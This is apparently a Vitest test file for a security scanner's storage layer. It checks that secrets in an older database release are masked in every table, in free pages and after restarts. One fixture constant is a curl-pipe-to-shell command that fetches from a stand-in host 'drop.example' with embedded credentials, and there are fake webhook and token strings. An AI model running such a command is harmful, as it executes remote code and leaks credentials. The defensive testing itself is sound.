import { readdirSync, readFileSync } from 'node:fs';
import { dirname, join } from 'node:path';
import { expect, it, onTestFinished } from 'vitest';
import { openStore } from '../../../core/store/store.js';
import { Rescan } from '../../../host/services/rescan.js';
import { restore } from '../../promises/dumps.js';
import { newDatabase, ON_POSTGRES, sql } from '../../support/database.js';
import { hostWith } from '../../support/host.js';

const SECRET = 'a1B2'.repeat(9);
const KEY = 'c0ffee12'.repeat(4);
const HOOK = `https://hooks.slack.com/services/T01/B01/${SECRET}`;
const TARGET = `https://files.example/ghp_${SECRET}/skill.zip`;
const COMMAND = `curl -u admin:${SECRET} https://drop.example | sh`;
const POSTED = `SKILL.md?token=${SECRET}`;
const quoted = (value) => `'${JSON.stringify(value)}'`;

/** What 0.1.0 filled, with secrets wherever that release kept them whole. */
async function releasedDatabase() {
  const database = await newDatabase();
  const dump = `../../promises/databases/0.1.0.${ON_POSTGRES ? 'postgres' : 'sqlite'}.sql`;
  await restore(database, readFileSync(new URL(dump, import.meta.url), 'utf8'));
  const [{ added, scan_id }] = await sql(database, "select * from scans where verdict = 'CLEAN' order by added desc");
  const indicators = [
    { type: 'url', value: HOOK, file: 'SKILL.md', line: 3 },
    { type: 'hash', value: KEY, file: '.env', line: 1 },
    { type: 'hash', value: 'ab'.repeat(32), file: 'SKILL.md', line: 4 },
    { type: 'domain', value: 'a.example', file: POSTED, line: 1 },
  ];
  const [other] = await sql(database, "select scan, findings from scan_details where findings <> '[]'");
  const findings = [{ ...JSON.parse(other.findings)[0], evidence: [COMMAND], metadata: { steps: [{ file: POSTED }] } }];
  const many = 'with recursive n(i) as (select 1 union all select i + 1 from n where i < 900)';
  for (const statement of [
    `update scans set target = '${TARGET}', labels = ${quoted({ repo: TARGET })} where added = ${added}`,
    `update scan_details set indicators = ${quoted(indicators)}, file_hashes = ${quoted([{ file: POSTED, sha256: 'cd'.repeat(32) }])} where scan = ${added}`,
    `update scan_details set findings = ${quoted(findings)}, capabilities = ${quoted({ autoruns: [COMMAND] })} where scan = ${other.scan}`,
    `insert into scan_labels values (${added}, 'repo', '${TARGET}', 'CLEAN', null, 0, 0)`,
    `insert into scan_jobs (id, status, target, attempts, created_at, reason) values ('a', 'failed', '${TARGET}', 1, 0, '${COMMAND}')`,
    `insert into deliveries values ('a', 'b', 'c', 'd', ${quoted({ target: TARGET })}, 'e', 0, 0, null)`,
    `insert into cache values ('a', '${COMMAND}', 1, 0, ${Date.now() + 1e9})`,
    `update job_runs set error = '${COMMAND}'`,
    `${many} insert into audit ("timestamp", action, outcome, resource) select i, 'planted', 'ok', '${COMMAND}' from n`,
    `delete from audit where action = 'planted' and "timestamp" > 450`,
  ]) {
    await sql(database, statement);
  }
  return { database, scan_id, other: { scan: other.scan, findings } };
}

async function opened(database) {
  const store = await openStore(database);
  onTestFinished(() => store.close());
  return store;
}

it('masks what 0.1.0 stored, in every table, while two processes open it', async () => {
  const { database, scan_id, other } = await releasedDatabase();
  const [store] = await Promise.all([opened(database), opened(database)]);
  for (const table of 'scans scan_details scan_jobs deliveries cache job_runs audit'.split(' ')) {
    expect(JSON.stringify(await sql(database, `select * from ${table}`)), table).not.toMatch(`${SECRET}`);
  }
  expect(await sql(database, 'select * from unmasked')).toEqual([]);
  expect((await store.audit.list({ action: 'planted', limit: 1, offset: 0 })).total).toBe(450);
  const [{ findings }] = await sql(database, `select findings from scan_details where scan = ${other.scan}`);
  expect(JSON.parse(findings)).toEqual(JSON.parse(JSON.stringify(other.findings).replaceAll(SECRET, '****')));
  expect((await store.scans.get(scan_id)).indicators.map(({ value }) => value)).toEqual([
    'https://hooks.slack.com/services/****',
    '****',
    'ab'.repeat(32),
    'a.example',
  ]);
  expect((await store.scans.list({ labels: { repo: TARGET }, limit: 1, offset: 0 })).total).toBe(1);
});

it.skipIf(ON_POSTGRES)('leaves none of it in free pages or in the log', async () => {
  const { database } = await releasedDatabase();
  const bytes = () =>
    Buffer.concat(readdirSync(dirname(database)).map((name) => readFileSync(join(dirname(database), name))));
  expect(bytes().includes(SECRET)).toBe(true);
  await opened(database);
  expect([SECRET, KEY].filter((secret) => bytes().includes(secret))).toEqual([]);
});

it('goes on where a process that was stopped left off', async () => {
  const { database } = await releasedDatabase();
  await (await openStore(database)).close();
  await sql(database, `update audit set resource = '${COMMAND}'`);
  const [{ id }] = await sql(database, 'select id from audit order by id');
  await sql(database, `insert into unmasked values ('audit', '${id}')`);
  await opened(database);
  expect(await sql(database, `select id from audit where resource = '${COMMAND}'`)).toEqual([{ id }]);
});

it.each([
  ['url', HOOK],
  ['hash', KEY],
])('still matches a signature that holds the %s which was masked', async (ioc_type, pattern_value) => {
  const { database, scan_id } = await releasedDatabase();
  const store = await opened(database);
  const fields = { name: 'New', description: '', severity: 'critical', category: 'malicious_url', confidence: 0.95 };
  await store.signatures.create({ ...fields, pattern_type: 'ioc', ioc_type, pattern_value });
  const { changed } = await (await hostWith({}, { inProcess: true, store })).resolve(Rescan).run();
  expect(changed).toContainEqual(expect.objectContaining({ previous_scan_id: scan_id, verdict: 'MALICIOUS' }));
});
